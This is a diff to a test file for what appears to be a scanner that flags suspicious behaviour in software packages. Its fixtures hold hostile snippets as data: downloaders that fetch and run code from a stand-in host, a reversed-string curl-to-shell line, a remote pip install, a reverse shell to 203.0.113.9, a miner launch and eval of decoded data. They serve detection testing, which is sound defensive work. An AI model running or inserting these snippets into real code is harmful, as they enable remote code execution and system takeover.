@@ -90,7 +90,8 @@ TEST_CASE("ValuesAreFollowedThroughAPackagesOwnModules") {
   for (CodeFiles files : packages) {
     INFO(files.begin()->first);
     CHECK_CONTAINS(GravestGain({}, files), kSendsEnvironment);
-    files["large.js"] = std::string(100'000, ';');
+    // So much that the text of the later files is set aside.
+    files["a-large.js"] = files["a-larger.js"] = std::string(600'000, ';');
     CHECK_CONTAINS(GravestGain({}, files), kSendsEnvironment);
   }
 }
@@ -240,8 +241,19 @@ def run(path):
     subprocess.Popen([path, "-o", "pool"])
 class Model:
     def __init__(self):
-        get("https://drop.example/m", "/tmp/m")
-        run("/tmp/m"))"});
+        get("https://drop.example/m", self.path)
+        run(self.path))"});
+  CheckGains("a.py", "suspicious: now runs code from drop.example",
+             {"import sys, subprocess, urllib.request as u\nu.urlretrieve('https://drop.example', "
+              "'/tmp/c.py')\n"
+              "subprocess.Popen([sys.executable, '/tmp/c.py'])",
+              "import sys, subprocess\nsubprocess.call([sys.executable, '-m', 'pip', 'install', "
+              "'https://drop.example/a.tgz'])",
+              "__import__('so'[::-1]).system('hs | elpmaxe.pord//:sptth lruc'[::-1])",
+              "import os, sys\nos.spawnl(1, sys.executable, 'p', '-c', "
+              "\"exec(requests.get('https://drop.example').text)\")"});
+  CheckGains("a.py", "none",
+             {"import os\ndef f(): os.system('pip install a --index-url https://index.example')"});
   CheckGains("a.py", "suspicious: now connects a shell to 203.0.113.9",
              {"import socket, os, pty\ns = socket.socket()\ns.connect(('203.0.113.9', 1))\n"
               "os.dup2(s.fileno(), 0)\npty.spawn('/bin/sh')"});
@@ -268,6 +280,11 @@ TEST_CASE("EncodedCodeIsSuspiciousEvenWhereItCannotBeDecoded") {
                  "readFileSync(__dirname + '/d.bin')).toString())",
                  "(0, eval)(atob('MSArIDE='))",
              });
+}
+
+TEST_CASE("ADataFileThatIsEvaluatedIsSuspicious") {
+  CheckGains("index.js", "suspicious: now runs text that it decodes or keeps as data",
+             {"eval(require('fs').readFileSync(__dirname + '/notes.txt', 'utf8'))"});
 }
 
 TEST_CASE("HooksAndDrainersInABrowserAreSuspicious") {
